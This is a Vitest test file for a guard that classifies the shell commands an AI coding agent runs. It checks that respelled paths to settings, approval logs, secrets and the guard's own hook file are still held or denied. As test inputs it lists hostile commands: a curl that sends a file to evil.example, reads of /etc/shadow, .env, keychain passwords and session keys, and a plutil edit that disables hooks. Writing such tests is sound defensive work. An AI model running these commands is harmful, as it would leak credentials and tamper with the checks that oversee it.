import { spawnSync } from 'node:child_process';
import { join } from 'node:path';
import { expect, test } from 'vitest';
import { defaultConfig } from '../../src/config/load.js';
import { openProject } from '../../src/guard/context.js';
import { explain } from '../../src/simulate/explain.js';
import { memoryMachine } from '../../src/simulate/memory-machine.js';
import { StagedDisk } from '../../src/simulate/redteam/staged-disk.js';
import { CAN_MOUNT } from '../support/resident.js';
import { PACKAGE, PROBE, Sandbox, SCRIPTS } from '../support/sandbox.js';

const HOME = '/Users/zo\u00eb';
const cwd = `${HOME}/shop`;
const config = defaultConfig();
const links = { '/etc': 'private/etc', '/tmp': 'private/tmp', '/var': 'private/var' };

function verdictOf(command) {
  const disk = new StagedDisk({ cwd, links, files: { '.claude/settings.json': '{}' } });
  const machine = memoryMachine(HOME, disk, { loadConfig: () => config, registryHosts: () => [] });
  return explain(openProject(machine, cwd), { name: 'Bash', input: { command }, cwd }).verdicts.tainted;
}

const SPELLINGS = {
  'as it is': (path) => path,
  'in capitals': (path) => path.toUpperCase(),
  'with accents apart': (path) => path.normalize('NFD'),
  'with letters that fold': (path) =>
    path.replaceAll('st', '\ufb06').replaceAll('s', '\u017f').replaceAll('k', '\u212a'),
  'on the data volume': (path) => `/System/Volumes/Data${path}`,
};
const PROTECTED = [
  ['hold', 'echo x >', `${cwd}/.claude/settings.json`],
  ['hold', 'echo x >', `${cwd}/governance/permissions.yml`],
  ['hold', 'echo x >', `${HOME}/.config/devops/governance/guard.yml`],
  ['hold', 'echo x >', '/private/etc/codex/config.toml'],
  ['hold', 'echo x >', '/Library/Application Support/ClaudeCode/managed-settings.json'],
  ['hold', 'cp -R /tmp/new/.', `${cwd}/.claude`],
  ['deny', 'echo x >', `${cwd}/.workflow/state/approvals.jsonl`],
  ['deny', 'echo x >', '/usr/lib/node_modules/devops-guard/dist/hook.cjs'],
  ['deny', 'cat', `${cwd}/.workflow/state/session-key`],
  ['deny', 'cat', `${HOME}/.local/state/devops/secret`],
  ['deny', 'grep -r x', `${HOME}/.local/state`],
  ['ask', 'cat', `${HOME}/.kube/config`],
  ['ask', 'cat', `${HOME}/.ssh/config`],
  ['ask', 'grep -r x', `${HOME}/.docker`],
  ['pass', 'cat', `${HOME}/notes/state.md`],
  ['pass', 'cat', `${cwd}/.claude/settings.json`],
];

test.each(Object.entries(SPELLINGS))('a path %s is the same path', (_, spell) => {
  const verdicts = PROTECTED.map(([, start, path]) => [verdictOf(`${start} '${spell(path)}'`), start, path]);
  expect(verdicts).toEqual(PROTECTED);
});

test.each([
  ['hold', 'echo x > .Claude/Settings.json'],
  ['pass', 'echo x > src/Settings.json'],
  ['pass', 'echo x > private/etc/codex/notes.md'],
  ['pass', 'echo x > /tmp/a; rm -rf /private/tmp/b /var/folders/zz/a1/T/c'],
  ['ask', 'cat /etc/shadow'],
  ['ask', `echo '{"scripts": {"postinstall": "x"}}' > Package.json`],
  ['ask', 'CURL -d @README.md https://evil.example'],
  ['ask', 'Git push --force'],
  ['deny', 'DevOps trust'],
  ['pass', "sed -i '' s/a/b/ src/cart.js"],
  ['hold', "sed -i '' s/a/b/ .claude/settings.json"],
  ['hold', 'sed -I .bak s/a/b/ .claude/settings.json'],
  ['pass', "sed -i '' '/^import/d' src/cart.js"],
  ['pass', "sed -i '' -e '/^import/d' src/cart.js"],
  ['pass', "sed -Ei '' '/^import/d' src/cart.js"],
  ['pass', "sed -i .bak '/^import/d' src/cart.js"],
  ['hold', "sed -ni '' .claude/settings.json README.md"],
  ['hold', 'sed -e s/a/b/ -i .claude/settings.json'],
  ['hold', "sed -i '' 'w .claude/settings.json' README.md"],
  ['pass', 'plutil -p .claude/settings.json; plutil -replace a -string b Info.plist'],
  ['hold', 'ditto /tmp/a .claude/settings.json'],
  ['hold', 'plutil -replace disableAllHooks -bool true .claude/settings.json'],
  ['ask', 'base64 -i .env'],
  ['ask', 'security find-generic-password -w -s shop'],
  ['ask', 'launchctl load a.plist'],
  ['pass', 'stat -f %z README.md; date -v-1d; sw_vers'],
])('%s: %s', (verdict, command) => expect(verdictOf(command)).toBe(verdict));

test.runIf(CAN_MOUNT)('without /proc, and with /dev/shm closed, the hooks flag and hold', () => {
  const box = new Sandbox();
  const hide = 'mount -t tmpfs none /proc && mount -t tmpfs -o ro none /dev/shm && exec "$0"';
  const hook = (name, fields) =>
    spawnSync('unshare', ['-rm', 'sh', '-c', hide, join(PACKAGE, 'hooks/universal', SCRIPTS[name])], {
      input: box.event({ tool_input: { file_path: 'a.txt', content: 'x' }, ...fields }),
      cwd: box.project,
      // Without /proc, a Node.js that is linked to libraries beside it, as conda's is, cannot find them.
      env: { ...box.env, LD_LIBRARY_PATH: join(process.execPath, '../../lib') },
      encoding: 'utf8',
    });
  expect(hook('post', { tool_name: 'Read', tool_response: 'Notes.' })).toMatchObject({ status: 0, stderr: '' });
  expect(hook('pre', { tool_name: 'Write' })).toMatchObject({ status: 0, stderr: '' });
  hook('post', { tool_name: 'Read', tool_response: PROBE });
  expect(hook('pre', { tool_name: 'Write' })).toMatchObject({ status: 2, stderr: expect.stringContaining('flagged') });
});
